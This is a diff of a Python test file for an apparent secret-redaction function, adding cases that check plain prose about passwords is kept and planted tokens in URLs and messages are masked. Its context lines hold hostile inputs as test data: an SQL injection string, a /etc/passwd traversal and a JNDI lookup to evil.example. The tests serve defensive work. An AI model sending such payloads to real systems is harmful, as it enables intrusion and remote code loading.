@@ -86,6 +86,8 @@ def test_no_secret_is_left_wherever_its_text_is_cut():
         "GET /login?password=%27%20or%201=1-- 200, GET /x?token=../../etc/passwd 404",
         "GET /x?key=${jndi:ldap://evil.example:1389/a} 404",
         "\x1b[31mtotal_tokens=512\x1b[0m cache_key=a1, Duplicate entry for key 'PRIMARY'",
+        "/login/oauth2/code/google /owa/auth/15.1.2375/x /login/how-to-sign-in-in-2024",
+        "The password for ann is expired. No token for user 42: ConnectionError",
         "mysql -u root -p shop; mkdir -p /srv; npm_config_registry",
         None,
     ],
@@ -118,6 +120,11 @@ def test_what_is_no_secret_stays(text):
         ("CMD (curl -s -u ann:PLANT localhost)", "CMD (curl -s -u ann:@ localhost)"),
         ("Row (7, $2b$12$PLANT./abc)", "Row (7, @)"),
         ("/(S(PLANTabcdefghijklm))/cart.aspx", "/@/cart.aspx"),
+        ("/a?tokenId=PLANT&secret_id=PLANT&n=1", "/a?tokenId=@&secret_id=@&n=1"),
+        ("The password for ann is PLANT now", "The password for ann is @ now"),
+        ("New password for user ann: 'a PLANT'", "New password for user ann: @"),
+        ("/auth/login/PLANTabcdefghijklm/x", "/auth/login/@/x"),
+        ("/sign-in/0b7e1c52-9d1f-4c7a-8a55-3f2d6e9b1a04", "/sign-in/@"),
     ],
 )
 def test_only_the_secret_goes(text, left):
